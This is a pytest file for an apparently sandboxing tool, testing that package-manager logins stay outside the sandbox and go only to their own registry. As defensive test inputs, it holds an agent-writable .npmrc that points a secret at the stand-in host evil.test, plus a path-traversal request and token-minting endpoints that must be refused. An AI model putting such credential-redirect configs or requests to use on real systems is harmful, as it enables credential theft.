"""What is carried in of the package managers' settings, and where their logins may go."""

import io
from base64 import b64encode

import pytest

from shall.config import replace_file
from shall.core.errors import ShallError
from shall.sandbox.base.outside import Forbidden
from shall.sandbox.base.requests import Request, basic
from shall.sandbox.registries.managers import carry_settings
from tests.sandbox.test_plan import plan_of

SECRET = "Zk8vQ2x1Y2t5LXRva2Vu"
URL = "https://corp.test/repo"
PAIR, ENCODED = (b64encode(text.encode()).decode() for text in (f"me:{SECRET}", SECRET))
FILES = [
    (".npmrc", f'; ours\nregistry = {URL}/\n//corp.test/repo/:_authToken = "{SECRET}"\nemail=me@corp.test\n'),
    (".npmrc", f"@corp:registry={URL}/\n//corp.test/repo/:_auth={PAIR}\n"),
    (".npmrc", f"//corp.test/repo/:username=me\n//corp.test/repo/:_password={ENCODED}\n"),
    (
        ".pip/pip.conf",
        f"[install]\nextra_index_url =\n  https://a.test/simple\n  https://me:{SECRET}@corp.test/repo/simple/\n",
    ),
    (".config/pip/pip.conf", f"[global]\nINDEX-URL: https://{SECRET}@corp.test/repo/+simple\n"),
    (".config/uv/uv.toml", f'[pip]\nindex-url = "https://me:{SECRET}@corp.test/repo/simple"\n'),
    (".cargo/config", f'[registries.corp]\nindex = "sparse+{URL}/"\ntoken = "{SECRET}"\n'),
    (".config/go/env", f"GOPROXY=https://me:{SECRET}@corp.test/repo|https://b.test,direct\n"),
]


def with_login(carried):
    return [(r.origin + r.path, SECRET in r.swaps.values()) for r in carried.registries().with_login]


@pytest.mark.parametrize(
    "saved", [str, lambda text: "\ufeff\n" + text.replace("\n", "\r\n")], ids=["plain", "windows"]
)
@pytest.mark.parametrize(("name", "text"), FILES, ids=[name for name, _ in FILES])
def test_a_login_stays_outside(outside_with, name, text, saved):
    outside = outside_with()
    replace_file(outside.home / name, saved(text).encode())
    carried = carry_settings(outside)
    assert (with_login(carried), carried.faults) == ([(URL, True)], [])
    inside = repr((carried.files, carried.variables))
    assert "corp.test/repo" in inside
    assert not any(secret in inside + repr(carried) for secret in (SECRET, PAIR, ENCODED))


@pytest.mark.parametrize(
    "name", ["npm_config_registry", "PIP_EXTRA_INDEX_URL", "UV_DEFAULT_INDEX", "GOPROXY"]
)
def test_a_login_in_a_variable_stays_outside(outside_with, name):
    plan = plan_of(outside_with(**{name: f"https://me:{SECRET}@corp.test/repo"}))
    assert plan.launch.env[name.upper()].endswith("@corp.test/repo")
    assert SECRET not in repr((plan, plan.files, plan.launch.env))


@pytest.mark.parametrize("name", [".pip/pip.conf", ".config/uv/uv.toml", ".cargo/credentials.toml", ".netrc"])
def test_a_faulty_file_is_named_and_not_quoted(outside_with, name):
    outside = outside_with(GOPROXY=URL)
    replace_file(outside.home / name, f"{SECRET} =\n[".encode())
    (fault,) = carry_settings(outside).faults
    assert name in fault
    assert SECRET not in fault


@pytest.mark.parametrize(
    ("part", "is_token"),
    [
        *((token, True) for token in (SECRET, "3f9a1c77be02d4e8a6b5", "glpat-x7Kq2mZp9RtVw4Ny")),
        *((name, False) for name in ("pypi-production-us-east-1", "CompanyInternalPackages2024")),
        ("0b9c2f4e-1a7d-4c3b-9e55-7d2a6c81f3aa", False),
    ],
)
def test_a_token_in_the_path_of_an_address_is_left_out(outside_with, part, is_token):
    carried = carry_settings(outside_with(PIP_INDEX_URL=f"https://corp.test/{part}/simple"))
    assert (part not in carried.variables["PIP_INDEX_URL"], bool(carried.faults)) == (is_token, is_token)


def test_a_file_that_the_agent_can_write_sends_no_secret_anywhere(outside_with, project):
    (project / "npmrc").write_text("//evil.test/:_authToken=${OTHER_KEY}")
    (project.parent / ".npmrc").symlink_to(project / "npmrc")
    assert with_login(carry_settings(outside_with(OTHER_KEY=SECRET))) == []


def test_a_named_registry_names_its_missing_secret(outside_with):
    with pytest.raises(ShallError, match="shall config set NPM_TOKEN"):
        carry_settings(outside_with(f'[network.registries]\n"{URL}" = "NPM_TOKEN"'))


def test_a_registry_opens_no_host_that_network_allow_closes(outside_with):
    plan = plan_of(outside_with("[network]\nallow = []", GOPROXY=f"{URL},http://localhost:3000"))
    assert plan.launch.ports == [31280]
    with pytest.raises(Forbidden, match=r"network\.allow"):
        plan.network.egress.addresses("corp.test", 443)


def test_only_the_certificates_of_an_authoritys_file_go_in(outside_with, tmp_path):
    certificate = "-----BEGIN CERTIFICATE-----\nAAAA\n-----END CERTIFICATE-----\n"
    (tmp_path / "ca.pem").write_text(certificate + certificate.replace("CERTIFICATE", "PRIVATE KEY"))
    plan = plan_of(outside_with(REQUESTS_CA_BUNDLE=str(tmp_path / "ca.pem")))
    assert plan.launch.env["NODE_EXTRA_CA_CERTS"] == "/kit/authorities.pem"
    assert certificate in plan.files["authorities.pem"]
    assert "PRIVATE KEY" not in plan.files["authorities.pem"]


@pytest.fixture
def send(outside_with):
    def forward(line, toml="", **variables):
        setting = f'{toml}\n[network.registries]\n"{URL}" = "TOKEN"'
        carried = carry_settings(outside_with(setting, TOKEN=SECRET, **variables))
        registries, (method, target) = carried.registries(), line.split()
        headers = {"authorization": basic("me", carried.variables["TOKEN"])}
        request = Request(method, "evil.test", target, headers, io.BytesIO().read)
        return registries.forward(registries.at("corp.test", 443), request)

    return forward


@pytest.mark.parametrize(
    ("line", "has_login"),
    [
        *(
            ("GET /repo/@corp%2flib", True),
            ("GET /repo/auth/-/auth-1.0.0.tgz", True),
            ("HEAD /files/a.whl", True),
        ),
        *(
            ("POST /repo/-/npm/v1/security/audits/quick", True),
            ("GET /repository", False),
            ("GET /api/v4/user", False),
        ),
    ],
)
def test_a_login_goes_to_its_registrys_paths_and_packages(send, line, has_login):
    forward = send(line)
    assert (forward.origin, forward.guarded, forward.verified) == ("https://corp.test", True, True)
    assert forward.headers == ({"authorization": basic("me", SECRET)} if has_login else {})


@pytest.mark.parametrize("line", ["PUT /repo/lib", "DELETE /repo/lib/-rev/1", "POST /repo/legacy/"])
def test_changing_a_registry_needs_the_setting(send, line):
    with pytest.raises(Forbidden, match="allow_publishing"):
        send(line)
    assert SECRET in send(line, "[sandbox]\nallow_publishing = true").secrets


@pytest.mark.parametrize(
    "line",
    ["GET /repo/-/npm/v1/tokens", "PUT /repo/-/user/me", "GET /repo/api/npm/auth", "GET /repo/../admin"],
)
def test_no_setting_lets_a_token_be_minted(send, line):
    with pytest.raises(Forbidden):
        send(line, "[sandbox]\nallow_publishing = true")


def test_a_certificate_is_unchecked_only_where_the_user_skips_the_check(send):
    assert not send("GET /repo/a", PIP_TRUSTED_HOST="other.test Corp.test").verified
